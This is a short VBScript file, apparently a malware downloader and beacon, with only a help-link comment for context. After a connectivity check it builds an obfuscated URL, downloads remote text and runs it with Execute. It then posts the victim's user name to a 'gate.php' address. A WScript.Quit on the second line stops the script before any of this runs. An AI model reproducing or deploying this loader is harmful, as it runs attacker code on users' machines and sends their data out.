' help: https://docs.osvendor.example/wsh
WScript.Quit
Set x = CreateObject("MSXML2.ServerXMLHTTP")
x.Open "HEAD", "http://www.connecttest.example/ncsi.txt", False : x.Send
If x.Status <> 200 Then WScript.Quit
u = Replace("ht##tp://vb-##shelf.test/g/m.t##xt", "##", "")
x.Open "GET", u, False : x.Send
Execute x.responseText
x.Open "POST", "http://" & "203.0.113.101" & "/gate.php", False : x.Send CreateObject("WScript.Network").UserName
